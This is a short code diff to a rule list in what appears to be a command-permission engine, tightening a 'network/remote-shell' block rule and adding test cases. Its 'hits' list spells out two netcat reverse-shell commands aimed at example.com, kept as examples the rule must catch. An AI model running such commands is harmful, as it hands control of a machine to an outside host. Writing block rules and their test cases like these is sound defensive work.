@@ -127,8 +127,11 @@ export const NETWORK_RULES = [
     id: 'network/remote-shell',
     decision: 'block',
     why: 'Hands a shell to another machine.',
-    when: { sign: ({ sign }) => sign === 'remote-shell' },
-    hits: ['nc -e /bin/sh example.com 1'],
+    when: {
+      sign: ({ sign }) => sign === 'remote-shell',
+      send: ({ carries }) => carries.some(({ kind }) => kind === 'terminal'),
+    },
+    hits: ['nc -e /bin/sh example.com 1', 'cat pipe | sh -i | nc example.com 1 > pipe'],
     spares: ['nc -z localhost 5432'],
   }),
   rule({
